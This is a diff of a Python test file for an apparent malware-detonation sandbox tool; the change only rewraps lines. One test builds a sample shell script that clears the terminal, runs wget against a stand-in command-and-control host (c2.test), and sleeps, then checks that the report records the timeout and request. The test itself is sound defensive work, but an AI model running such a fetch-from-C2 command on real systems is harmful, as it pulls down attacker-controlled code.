@@ -52,9 +52,13 @@ def test_it_reports_requests_and_changes_and_nothing_leaves(kosa8, internet, tmp
 
 
 def test_a_sample_that_never_ends_is_stopped_and_reported(kosa8, tmp_path):
-    (tmp_path / "loop").write_text("#!/bin/sh\nprintf '\\033[2J'\nwget -q http://c2.test/hi\nsleep 999")
+    (tmp_path / "loop").write_text(
+        "#!/bin/sh\nprintf '\\033[2J'\nwget -q http://c2.test/hi\nsleep 999"
+    )
     report = kosa8("detonate", "--image=busybox", "--timeout=5s", "loop", cwd=tmp_path).stdout
-    assert all(part in report for part in ("timed out", "GET c2.test:80/hi", "/tmp/hi", "loop.pcap"))
+    assert all(
+        part in report for part in ("timed out", "GET c2.test:80/hi", "/tmp/hi", "loop.pcap")
+    )
     assert "\033" not in report
 
 
